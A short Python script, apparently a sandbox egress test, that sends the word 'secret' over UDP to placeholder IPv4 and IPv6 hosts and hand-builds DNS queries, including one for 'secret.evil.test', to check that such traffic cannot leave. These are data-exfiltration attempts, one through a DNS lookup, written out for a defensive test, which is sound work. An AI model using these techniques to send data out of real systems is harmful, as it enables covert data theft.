"""Sends UDP packets that must not leave the sandbox."""

import socket

for family, host in (socket.AF_INET, "203.0.113.66"), (socket.AF_INET6, "2001:db8:9::10"):
    socket.socket(family, socket.SOCK_DGRAM).sendto(b"secret", (host, 443))
# The real name server is asked for secret.evil.test, and for text of the allowed name.
for question in b"\6secret\4evil\4test\0\0\1", b"\4good\4test\0\0\x10":
    asker = socket.socket(type=socket.SOCK_DGRAM)
    asker.sendto(b"id\1\0\0\1\0\0\0\0\0\0" + question + b"\0\1", ("10.7.0.2", 53))
    asker.recv(512)
